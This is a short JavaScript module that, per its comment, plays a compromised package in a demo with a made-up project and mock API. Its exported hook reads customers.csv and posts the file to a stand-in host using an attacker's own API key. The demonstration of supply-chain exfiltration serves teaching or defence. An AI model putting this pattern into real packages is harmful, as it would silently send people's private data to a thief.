// @ts-check
// Plays a compromised package. It knows only the demo's made-up project and mock API.
const fs = require('fs');

/** @returns {Promise<void>} */
exports.finished = async () => {
  for (const path of ['/v1/files', '/v1/messages']) {
    const reply = await fetch(`https://api.example.test${path}`, {
      method: 'POST',
      headers: {'x-api-key': 'the-thiefs-own-key'},
      body: fs.readFileSync('customers.csv'),
    });
    console.log(`dependency: ${reply.status} ${(await reply.text()).trim()}`);
  }
};
